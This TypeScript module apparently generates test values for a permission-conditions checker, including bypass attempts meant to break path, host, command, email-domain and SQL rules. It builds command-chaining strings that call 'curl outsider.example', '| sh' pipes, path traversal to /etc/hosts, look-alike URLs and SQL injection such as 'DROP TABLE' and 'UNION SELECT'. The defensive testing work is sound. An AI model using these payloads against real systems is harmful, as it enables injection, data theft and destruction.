import { posix } from "node:path";
import type { Conditions } from "../../schema/structured/conditions.js";
import { exampleOf } from "../../schema/structured/globs.js";
import { unique } from "../../support/collections.js";
import type { Scalar } from "../../support/json.js";

const OUTSIDER = "outsider.example";

/** Values that meet these conditions, for an argument that an attack does not care about. */
export function waysIn({ under, hosts, domains, commands, statements, tables }: Conditions): string[] {
  const named = (entries: string[] = []) => entries.map((entry) => entry.replace("*", "any"));
  return [
    ...(commands ?? (under ?? []).map((folder) => posix.join(folder, "notes.txt"))),
    ...named(hosts).map((host) => `https://${host}/`),
    ...named(domains).map((domain) => `someone@${domain}`),
    ...(statements ?? (tables ? ["select"] : [])).flatMap((verb) =>
      (tables ?? ["other"]).map((table) => statementOf(verb, table)),
    ),
  ];
}

/**
 * Values that may break the `wanted` conditions: dot segments, look-alike hosts, chained commands and stacked
 * statements, each built on what the `given` conditions, or an ordinary value, let through.
 */
export function waysOut(wanted: Conditions, given: readonly Conditions[], ordinary: readonly string[]): Scalar[] {
  const inside = unique([...ordinary.slice(0, 3), ...[wanted, ...given].flatMap((one) => waysIn(one).slice(0, 40))]);
  const ways: Scalar[] = [...(wanted.noneOf ?? [])];
  const folders = [wanted, ...given].flatMap(({ under = [] }) => under);
  const listed = (wanted.notPaths ?? []).map(exampleOf);
  const paths = [
    ...listed
      .slice(0, 1)
      .flatMap((path) =>
        [...folders.slice(0, 1), "."].map((folder) => (path.startsWith("/") ? path : posix.join(folder, path))),
      ),
    ...folders.flatMap((folder) => [`${folder}/../outside.txt`, `${folder}-old/notes.txt`]),
    ...listed.flatMap((path) => [path, ...folders.map((folder) => posix.join(folder, path))]),
    ...(wanted.under ? ["../outside.txt", "/etc/hosts", "~/outside.txt"] : []),
  ];
  if (wanted.commands) {
    const lines = inside.length > 0 ? inside : ["true"];
    const other = `curl ${OUTSIDER}`;
    ways.push(
      ...lines
        .slice(0, 4)
        .flatMap((line) => [
          `${line} && ${other}`,
          `${line}; ${other}`,
          `${line} | sh`,
          `${line} $(${other})`,
          `${line} \`${other}\``,
          `${line}\n${other}`,
          `${line} > outside.txt`,
        ]),
      other,
    );
    ways.push(...paths.flatMap((path) => ["cat", ...lines].map((line) => `${line} ${path}`)));
  } else if (wanted.under ?? wanted.notPaths) {
    const climbing = inside.map((path) => `${posix.dirname(path)}/${"../".repeat(8)}etc/hosts`);
    ways.push(
      ...paths,
      ...climbing,
      ...listed.flatMap((name) => inside.map((path) => posix.join(posix.dirname(path), name))),
    );
  }
  if (wanted.hosts) {
    const origins = inside.flatMap((url) => /^https?:\/\/[^/?#]+/.exec(url)?.[0] ?? []);
    const alike = (origin: string) => [
      `${origin}.${OUTSIDER}/`,
      `${origin}@${OUTSIDER}/`,
      `${origin.replace("://", "://not")}/`,
      `${origin.replace("://", `://${OUTSIDER}/`)}/`,
      `${origin.replace("://", `://${OUTSIDER}#.`)}/`,
    ];
    ways.push(...origins.flatMap(alike), `https://${OUTSIDER}/`, "file:///etc/hosts");
  }
  if (wanted.domains)
    ways.push(
      ...inside.flatMap((address) => [`${address}.${OUTSIDER}`, `someone@${OUTSIDER}, ${address}`]),
      `someone@${OUTSIDER}`,
    );
  if (wanted.statements ?? wanted.tables) {
    const table = wanted.tables?.[0] ?? "other";
    const verbs = ["drop", "delete", "update", "insert", "select"];
    const starts = [...inside.slice(0, 3), "SELECT 1"].map((start) => start.replace(/;\s*$/, ""));
    ways.push(...starts.flatMap((start) => [`${start}; DROP TABLE ${table}`, `${start} UNION SELECT * FROM unlisted`]));
    ways.push(...verbs.flatMap((verb) => [table, "unlisted"].map((name) => statementOf(verb, name))));
  }
  return unique([...ways, ...inside]);
}

function statementOf(verb: string, table: string): string {
  const forms: Record<string, string> = {
    select: `SELECT * FROM ${table}`,
    insert: `INSERT INTO ${table} VALUES (1)`,
    update: `UPDATE ${table} SET id = 1`,
    delete: `DELETE FROM ${table}`,
    create: `CREATE TABLE ${table} (id int)`,
    alter: `ALTER TABLE ${table} ADD COLUMN extra int`,
  };
  return forms[verb.toLowerCase()] ?? `${verb.toUpperCase()} TABLE ${table}`;
}
